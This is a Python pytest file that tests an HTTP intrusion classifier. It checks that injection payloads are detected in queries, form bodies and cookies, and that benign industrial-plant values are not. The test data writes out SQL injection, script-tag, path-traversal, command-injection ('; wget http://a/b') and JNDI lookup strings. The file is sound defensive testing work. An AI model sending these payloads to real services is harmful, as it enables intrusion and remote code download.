from urllib.parse import quote

import pytest

from support.packets import Session
from support.traffic import Observed

KINDS = ("http_sql", "http_script", "http_traversal", "http_command")


def kinds_in(request):
    seen = Observed(Session("10.0.0.1", "10.0.0.2", 80).ask(request.encode()).packets)
    assert seen.total("10.0.0.1", "http_requests") == 1
    return [kind for kind in KINDS if seen.total("10.0.0.1", kind)]


def in_query(value):
    return kinds_in(f"GET /a?x={quote(value)} HTTP/1.1\r\n\r\n")


@pytest.mark.parametrize(
    ("value", "kind"),
    [
        ("1' oR '2'='2", "http_sql"),
        ("0 UNION/**/ALL/**/SELECT 1,2", "http_sql"),
        ("admin'-- ", "http_sql"),
        (quote("5 and 7=7"), "http_sql"),
        ("<ScRiPt>x()</script>", "http_script"),
        ("<body onload=x()>", "http_script"),
        ("../../../secret", "http_traversal"),
        ("8.8.8.8; wget http://a/b", "http_command"),
        ("${jndi:ldap://a/b}", "http_command"),
    ],
)
def test_syntax_is_found_in_a_query_a_form_and_a_header(value, kind):
    body = f"a=1&x={quote(value)}"
    assert in_query(value) == [kind]
    assert kinds_in(f"POST /a HTTP/1.1\r\nContent-Length: {len(body)}\r\n\r\n{body}") == [kind]
    assert kinds_in(f"GET /a HTTP/1.1\r\nCookie: x={quote(value)}\r\n\r\n") == [kind]


@pytest.mark.parametrize(
    "value",
    [
        "O'Brien and sons",
        "SELECT mean(level) FROM tank WHERE site='north' AND line='2' GROUP BY time(1m)",
        "temperature gt 20 and pressure lt 3",
        "id,name;id,value|id",
        "../images/pump.png",
        "<value unit='bar'>3</value>",
        '{"cmd": "start", "cat": "pumps; id 7"}',
        "javascript:void(0)",
    ],
)
def test_what_plants_really_send_is_not(value):
    assert in_query(value) == []
